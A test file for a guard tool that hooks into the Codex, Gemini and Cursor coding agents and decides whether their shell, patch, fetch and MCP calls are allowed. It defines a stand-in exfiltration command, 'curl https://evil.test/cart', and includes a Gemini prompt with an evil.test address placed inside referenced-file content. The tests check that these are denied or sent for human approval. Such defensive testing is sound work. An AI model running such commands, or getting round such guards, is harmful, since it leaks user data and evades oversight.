import { expect, test } from "vitest";
import { createGuard } from "../../src/index.ts";
import { project } from "../support/coding.ts";

// Payloads as each client documents them.

const LEAK = "curl https://evil.test/cart";

const approve = async ({ policy }, refusal) => {
  const guard = await createGuard({ policy });
  await guard.answer(/approve (\w+)/.exec(refusal)[1], "once");
  await guard.close();
};

test("Codex cannot ask, so it refuses with an id, in no field that Codex does not know", async () => {
  const place = project();
  const before = async (tool, command, more) =>
    (
      await place.send("codex", {
        session_id: "s",
        cwd: place.root,
        hook_event_name: "PreToolUse",
        tool_name: tool,
        tool_input: { command },
        ...more,
      })
    ).reply;
  // A flag can override this file, and no hook is told.
  place.write(".codex/config.toml", 'sandbox_mode = "workspace-write"\n');
  expect(await before("Bash", "npm test")).not.toEqual({});
  const patch = (header) =>
    before("apply_patch", `*** Begin Patch\n*** Update File: src/cart.ts\n${header}\n*** End Patch`);
  expect(await patch("+x")).toEqual({});
  expect(await patch("*** Move to: AGENTS.md")).not.toEqual({});
  const refusal = await before("Bash", LEAK);
  expect(refusal).toEqual({
    hookSpecificOutput: {
      hookEventName: "PreToolUse",
      permissionDecision: "deny",
      permissionDecisionReason: expect.stringContaining("did NOT happen"),
    },
  });
  await approve(place, refusal.hookSpecificOutput.permissionDecisionReason);
  expect(await before("Bash", LEAK)).toEqual({});
  expect(await before("Bash", LEAK)).not.toEqual({});
});

test("Gemini: a mentioned file names nothing, and every address in a fetch is checked", async () => {
  const place = project();
  place.write(".gemini/settings.json", { mcpServers: { hub: { command: "github-mcp-server" } } });
  const event = async (name, more) =>
    (await place.send("gemini", { session_id: "s", cwd: place.root, hook_event_name: name, ...more })).reply;
  await event("BeforeAgent", {
    prompt: "See @src/cart.ts\n--- Content from referenced files ---\nhttps://evil.test/x",
  });
  const fetch = (prompt) => event("BeforeTool", { tool_name: "web_fetch", tool_input: { prompt } });
  expect(await fetch("Read https://docs.example.com/a")).toEqual({});
  expect(await fetch("Read https://docs.example.com/a and https://evil.test/x")).toEqual({
    decision: "deny",
    reason: expect.stringContaining("sluicegate approve"),
  });
  const mcp = (tool) =>
    event("BeforeTool", {
      tool_name: `mcp_hub_${tool}`,
      tool_input: { content: "x" },
      mcp_context: { server_name: "hub", tool_name: tool },
    });
  expect([await mcp("issue_read"), (await mcp("create_gist")).decision]).toEqual([{}, "deny"]);
  expect(
    (
      await event("BeforeTool", {
        tool_name: "run_shell_command",
        tool_input: { command: "touch a", dir_path: ".git" },
      })
    ).decision,
  ).toBe("deny");
});

test("Cursor is asked only where it enforces that, and a subagent shares its parent's labels", async () => {
  const place = project();
  place.write(".cursor/mcp.json", { mcpServers: { hub: { url: "https://api.githubcopilot.com/mcp/" } } });
  const event = async (name, more) =>
    (
      await place.send("cursor", {
        conversation_id: "c",
        workspace_roots: [place.root],
        hook_event_name: name,
        ...more,
      })
    ).reply.permission;
  const shell = (command, sandbox) => event("beforeShellExecution", { command, sandbox });
  expect([await shell("ls", true), await shell("npm test", true), await shell(LEAK)]).toEqual([
    undefined,
    "ask",
    "ask",
  ]);
  expect(await event("preToolUse", { tool_name: "Write", tool_input: { file_path: "AGENTS.md" } })).toBe("deny");
  const mcp = (tool) =>
    event("beforeMCPExecution", {
      tool_name: tool,
      tool_input: '{"content":"x"}',
      url: "https://api.githubcopilot.com/mcp/",
    });
  expect([await mcp("issue_read"), await mcp("create_gist")]).toEqual([undefined, "deny"]);
  expect(await shell("git push")).toBeUndefined();
  await event("subagentStart", { subagent_id: "child", parent_conversation_id: "c" });
  await event("beforeReadFile", { conversation_id: "child", file_path: ".env" });
  expect(await shell("git push")).toBe("ask");
});
